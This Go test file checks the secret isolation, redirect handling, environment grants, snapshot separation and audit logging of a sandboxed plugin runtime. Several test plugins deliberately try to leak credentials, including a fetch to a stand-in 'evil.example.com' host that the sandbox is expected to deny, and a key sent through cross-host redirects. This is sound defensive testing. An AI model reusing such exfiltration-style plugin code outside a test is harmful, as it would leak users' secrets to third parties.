package core

import (
	"compress/gzip"
	"context"
	"encoding/base64"
	"fmt"
	"io/fs"
	"maps"
	"net/http"
	"net/url"
	"os"
	"path/filepath"
	"strings"
	"testing"

	"github.com/grotto-run/grotto/abi"
	"github.com/grotto-run/grotto/internal/hostfn"
	"github.com/grotto-run/grotto/internal/testenv"
	"github.com/grotto-run/grotto/runtime/internal/catalog"
	"github.com/grotto-run/grotto/runtime/internal/pagecache"
	"github.com/grotto-run/grotto/sandbox"
)

// watchMemory gives the world a cache of its own, and its guests __host("dump"). It returns
// functions that give the guest's memory at the last dump, and all that is in the cache.
func (w *world) watchMemory() (dumped, cached func() string) {
	cache := w.TempDir()
	testenv.OK(w, os.Chmod(cache, 0o700))
	var memory string
	funcs := guestFuncs()
	maps.Copy(funcs, map[string]hostfn.Func{"dump": func(call hostfn.Call, _ hostfn.Args) (any, error) {
		memory = string(call.(interface{ Memory() []byte }).Memory())
		return nil, nil
	}})
	machine := sandbox.New(sandbox.Options{Prelude: contract, Funcs: funcs, CacheDir: cache})
	w.Pool = &Pool{machine: machine, cacheDir: cache, index: catalog.NewIndex(cache, machine), pages: pagecache.NewStore(0, cache, 0)}
	w.Cleanup(func() { w.Pool.Close() })
	return func() string { return memory }, func() string {
		var all strings.Builder
		testenv.OK(w, filepath.WalkDir(cache, func(path string, _ fs.DirEntry, err error) error {
			data, _ := os.ReadFile(path)
			all.Write(data)
			return err
		}))
		return all.String()
	}
}

func TestSecretIsNowhere(t *testing.T) {
	w := newWorld(t)
	dumped, inCache := w.watchMemory()

	// It echoes the credentials in a header, and in a compressed body a byte at a time.
	w.HandleFunc("/echo", func(rw http.ResponseWriter, r *http.Request) {
		echo := r.Header.Get("Authorization") + " " + r.URL.RawQuery
		rw.Header().Set("X-Echo", echo)
		rw.Header().Set("Content-Encoding", "gzip")
		zipped := gzip.NewWriter(rw)
		defer zipped.Close()
		for _, c := range []byte(echo) {
			_, _ = zipped.Write([]byte{c})
			_ = zipped.Flush()
			rw.(http.Flusher).Flush()
		}
	})
	w.HandleFunc("/garbage", func(rw http.ResponseWriter, r *http.Request) {
		conn, _, _ := rw.(http.Hijacker).Hijack()
		fmt.Fprintf(conn, "%s\r\n\r\n", strings.ReplaceAll(r.Header.Get("Authorization"), " ", "_"))
		conn.Close()
	})
	w.Config.Variables = append(w.Config.Variables, abi.Variable{Name: "PARAM", Value: keyValue + "2"})
	w.add("p", `{"permissions": {"env": ["PLAIN"], "secrets": {"KEY": {"host": "api.example.com"}, "PARAM": {"host": "api.example.com", "query": "key"}}}}`,
		"main.js", `const { KEY, PARAM, PLAIN } = process.env;`+testenv.Plugin("p", abi.KindSearch, `
		const kept = ["kept in memory", PLAIN];
		for (const authorization of ["Bearer " + KEY, "Basic " + btoa("me:" + KEY)]) {
			const response = await fetch("https://api.example.com/echo?key=" + PARAM, { headers: { authorization } });
			kept.push(response.url, response.headers.get("x-echo"), await response.text());
		}
		kept.push(await fetch("https://api.example.com/garbage", { headers: { authorization: "Bearer " + KEY } }).catch((e) => e.message + e.cause));
		console.log(kept.join());
		__host("dump");
		throw new Error(kept.join());`))
	_, err := w.search("p")
	testenv.Fails(t, err, abi.CodePluginError, "Bearer grottosecret", "malformed HTTP")

	basic := base64.StdEncoding.EncodeToString([]byte("me:" + keyValue))
	seen := w.Seen()
	testenv.Equal(t, seen[0].Header.Get("Authorization")+seen[0].URI, "Bearer "+keyValue+"/echo?key="+url.QueryEscape(keyValue+"2"))
	testenv.Equal(t, seen[1].Header.Get("Authorization"), "Basic "+basic)
	memory, cached := dumped(), inCache()
	testenv.Holds(t, memory, "kept in memory", plainValue)
	testenv.Holds(t, cached, "SilbylPlugin")
	for place, text := range map[string]string{"memory": memory, "the cache": cached, "the log": w.logs.String(), "the audit": w.audit(), "the error": fmt.Sprintf("%#v %v", err, err)} {
		for _, spelling := range []string{keyValue, url.QueryEscape(keyValue), basic, "9f+8e7d", "8e7d6c5b4a"} {
			if strings.Contains(text, spelling) {
				t.Errorf("%s holds %s", place, spelling)
			}
		}
	}
	if strings.Contains(cached, plainValue) {
		t.Error("a snapshot that read a plain variable reached the disk")
	}
}

func TestCredentialsDoNotFollowARedirect(t *testing.T) {
	w := newWorld(t)
	w.plugin("p", abi.KindSearch, `"net": ["https://*:*", "http://*:*"], "secrets": {"KEY": {"host": "api.example.com", "header": "x-api-key"}}`,
		`for (const to of ["/same", "https://other.example.com/", "http://api.example.com/"])
			await fetch("https://api.example.com/redirect?to=" + to, { headers: { "x-api-key": process.env.KEY, "x-own": "1" } });
		return ""`)
	w.mustSearch("p")
	for i, want := range map[int]string{1: keyValue + "1", 3: "", 5: ""} {
		testenv.Equal(t, w.Seen()[i].Header.Get("X-Api-Key")+w.Seen()[i].Header.Get("X-Own"), want)
	}
}

func TestOnlyGrantedVariablesAreSeen(t *testing.T) {
	w := newWorld(t)
	w.LookupEnv = func(name string) (string, bool) { return "from the environment", name != "UNSET" }
	w.plugin("p", abi.KindSearch, `"env": ["PLAIN", "OTHER", "UNSET"]`, `return JSON.stringify([process.env, process.env.KEY, process.env.GROTTO_API_TOKEN])`)
	testenv.Equal(t, w.mustSearch("p"), `[{"OTHER":"from the environment","PLAIN":"`+plainValue+`"},null,null]`)
	w.Packages[0].Grant.Permissions.Env = []string{"GROTTO_API_TOKEN"}
	_, err := New(w.Options)
	testenv.Fails(t, err, abi.CodeInvalidInput, "can never be granted")
}

func TestSnapshotsFollowTheirVariablesAndTenant(t *testing.T) {
	w := newWorld(t)
	w.add("p", `{"permissions": {"env": ["PLAIN"]}}`, "main.js", `const atLoad = process.env.PLAIN + " " + Math.random();`+testenv.Plugin("p", abi.KindSearch, `return atLoad`))
	first := w.mustSearch("p")
	testenv.Equal(t, w.mustSearch("p"), first)
	w.Tenant = "another"
	if w.mustSearch("p") == first {
		t.Error("two tenants share a snapshot")
	}
	w.Config.Variables[1].Value = "changed"
	testenv.Holds(t, w.mustSearch("p"), "changed")
	w.Packages[0].Grant = abi.Grant{}
	testenv.Holds(t, w.mustSearch("p"), "undefined")
}

func TestAuditRecords(t *testing.T) {
	w := newWorld(t)
	callee := w.plugin("callee", abi.KindSearch, `"secrets": {"KEY": {"host": "api.example.com"}}`, `await fetch("https://evil.example.com/?hush").catch(() => {});
		return (await fetch("https://api.example.com/find?hush", { method: "POST", body: "hush", headers: { authorization: process.env.KEY } })).text()`)
	hash := callee.Hash
	w.plugin("caller", abi.KindSearch, `"call": ["callee"]`, `return context.getPlugin("callee").fn(input)`)
	w.mustSearch("caller")
	var lines []string
	for _, r := range w.records {
		lines = append(lines, fmt.Sprintf("%s %s %s%v %s %s%s %s %d/%d %v", r.Event, r.Decision, r.Plugin, r.Callers, r.Method, r.Origin, r.Path, r.Secret, r.BytesIn, r.BytesOut, r.Hash == hash))
	}
	testenv.Equal(t, strings.Join(lines, "\n"), `denial denied callee[caller] GET https://evil.example.com/  0/0 true
secret allowed callee[caller] POST https://api.example.com/find KEY 0/0 true
request allowed callee[caller] POST https://api.example.com/find  2/4 true
call allowed callee[caller]    5/2 true
call allowed caller[]    5/2 false`)
	testenv.Lacks(t, w.audit(), "hush")
}

func TestCancelStopsASpinningPlugin(t *testing.T) {
	w := newWorld(t)
	w.plugin("p", abi.KindSearch, "", `console.log("begun"); for (;;);`)
	ctx, cancel := context.WithCancel(t.Context())
	defer cancel()
	_, err := w.engine().Call(ctx, Request{Plugin: "p", Input: abi.Input{Query: "q"}, Log: func(Message) { cancel() }})
	testenv.Fails(t, err, abi.CodeCanceled)
}
